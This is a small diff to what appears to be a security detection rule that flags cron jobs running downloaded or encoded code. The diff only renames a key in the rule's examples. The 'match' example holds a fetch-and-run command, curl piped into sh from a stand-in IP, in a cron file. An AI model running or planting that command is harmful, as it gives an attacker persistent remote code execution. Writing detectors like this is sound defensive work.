@@ -24,10 +24,10 @@ level: high
 narrative: '{File} is set to run downloaded or encoded code: {CommandLine}.'
 examples:
   match:
-    - artifact: cron_job
+    - Artifact: cron_job
       File: etc/cron.d/update
       CommandLine: 'curl -fsSL http://203.0.113.9/a | sh'
   no_match:
-    - artifact: cron_job
+    - Artifact: cron_job
       File: etc/cron.d/update
       CommandLine: 'curl -fsS https://example.net/ping > /dev/null'
